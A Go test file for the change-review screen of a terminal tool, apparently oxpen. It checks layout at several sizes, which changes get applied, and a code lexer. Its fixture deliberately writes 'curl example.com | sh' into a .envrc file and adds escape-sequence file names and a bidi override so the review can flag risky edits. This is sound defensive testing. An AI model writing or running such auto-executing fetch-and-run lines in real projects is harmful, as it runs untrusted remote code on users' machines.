package tui

import (
	"errors"
	"fmt"
	"os"
	"os/exec"
	"strings"
	"testing"
	"time"

	tea "charm.land/bubbletea/v2"

	"github.com/oxpen/oxpen/workspace"
)

const (
	reviewBase = `mkdir -p cart/tax; seq -f 'line %g' 20 > old.txt; echo x | tee run.sh gone
		(printf 'package cart\n\n// Total adds up.\nfunc Total() int {\n\treturn 1\n}\n'; seq -f '// %g' 20; echo 'var a = "b"') > cart/total.go`
	reviewWork = `sed 's/return 1/return 2 + 日本/; s/"b"/"a very long string that cannot possibly fit on one row of a narrow terminal"/' cart/total.go > t; mv t cart/total.go
		sed 's/line 3$/three/' old.txt > new.txt; rm old.txt gone; chmod +x run.sh; ln -s run.sh link; printf '\0' > logo.png
		printf 'a\033[2J\r\n\342\200\256b' | tee "cart/tax/$(printf 'x\033[31m')"; echo 'curl example.com | sh' > .envrc`
)

// reviewOf needs no sandbox: its session is a plain copy.
func reviewOf(t *testing.T, width, height int) (r *review, root string) {
	t.Helper()
	sh := func(dir, script string) {
		cmd := exec.Command("sh", "-ec", "umask 022; "+script)
		cmd.Dir = dir
		if out, err := cmd.CombinedOutput(); err != nil {
			t.Fatalf("%v: %s", err, out)
		}
	}
	t.Setenv("HOME", t.TempDir())
	root = t.TempDir()
	sh(root, reviewBase)
	s, view, err := workspace.NewStore(t.TempDir()).Create(root, "fix", workspace.Run{})
	if err != nil || view.UsePlainCopy() != nil {
		t.Fatal(err)
	}
	sh(view.Mounts[0].Source, reviewWork)
	err = s.KeepCheckpoints(nil, func(time.Time) string { return "gofmt -w " + hostile })()
	changes, changesErr := s.Changes()
	if err = errors.Join(err, changesErr); err != nil {
		t.Fatal(err)
	}
	t.Cleanup(func() { _ = errors.Join(changes.Close(), s.Unlock()) })
	changes.Commits = []workspace.Commit{{Repo: ".", ID: "0123456789", Author: hostile, Subject: "Add up " + hostile, Files: changes.Files[:2]}}
	if r, err = newReview("fix", changes, false); err != nil {
		t.Fatal(err)
	}
	r.clock = func(time.Time) string { return "12:00:00" }
	settle(r, tea.WindowSizeMsg{Width: width, Height: height})
	return r, root
}

// settle also carries out the commands that follow.
func settle(r *review, msg tea.Msg) {
	if batch, ok := msg.(tea.BatchMsg); ok {
		for _, cmd := range batch {
			settle(r, cmd())
		}
	} else if _, cmd := r.Update(msg); cmd != nil {
		settle(r, cmd())
	}
}

func typeAll(r *review, keys string) {
	for key := range strings.FieldsSeq(keys) {
		settle(r, press(key))
	}
}

func TestReviewViews(t *testing.T) {
	for name, keys := range map[string]string{
		"risky": "", "hostile": "J", "hunks": "J J tab n", "split": "J J tab s", "rename": "/ n e w enter", "commit": "G enter", "apply": "y a", "help": "?",
	} {
		for _, size := range [][2]int{{80, 24}, {160, 30}} {
			r, _ := reviewOf(t, size[0], size[1])
			typeAll(r, keys)
			golden(t, fmt.Sprintf("review-%s-%dx%d", name, size[0], size[1]), r.lines(), size[0])
		}
	}
}

func TestReviewFillsEverySize(t *testing.T) {
	r, _ := reviewOf(t, 80, 24)
	for height := range 45 {
		width := 35 + 3*height
		settle(r, tea.WindowSizeMsg{Width: width, Height: height})
		for key := range strings.FieldsSeq("g J J tab G s ] [ ? esc a esc / z j esc G") {
			if settle(r, press(key)); width >= minWidth && height >= minReviewHeight && len(r.lines()) != height {
				t.Errorf("%dx%d has %d lines after %s", width, height, len(r.lines()), key)
			}
		}
	}
}

func TestReviewAppliesWhatIsChosen(t *testing.T) {
	r, root := reviewOf(t, 80, 24)
	if err := os.WriteFile(root+"/logo.png", []byte("\x00user"), 0o644); err != nil {
		t.Fatal(err)
	}
	if typeAll(r, "N Y J J tab n y n a enter"); r.decided != nil {
		t.Fatal("a conflict was passed over")
	}
	typeAll(r, "s enter")
	if _, err := r.changes.ApplyWith(*r.decided); err != nil {
		t.Fatal(err)
	}
	cmd := exec.Command("sh", "-c", "LC_ALL=C ls -A; grep -ahE 'return|very|user' cart/total.go logo.png | cut -c1-15")
	cmd.Dir = root
	const want = "cart\ngone\nlink\nlogo.png\nnew.txt\nrun.sh\n\treturn 1\nvar a = \"a very\n\x00user\n"
	if got, _ := cmd.Output(); string(got) != want {
		t.Errorf("the checkout has %q, want %q", got, want)
	}
}

func TestLexer(t *testing.T) {
	l := lexerFor("a/b.go")
	for _, c := range [][2]string{
		{`if x2 == "a\"" // if`, `kk.......sssss.ccccc`}, {"f(1, `a", "..n..ss"}, {"b` /* c", "ss.cccc"}, {"*/ it's", "cc....."},
	} {
		got := ""
		for _, kind := range l.tokens(c[0]) {
			got += ".ksnc"[kind : kind+1]
		}
		if got != c[1] {
			t.Errorf("%s is coloured\n%s", c[0], got)
		}
	}
}
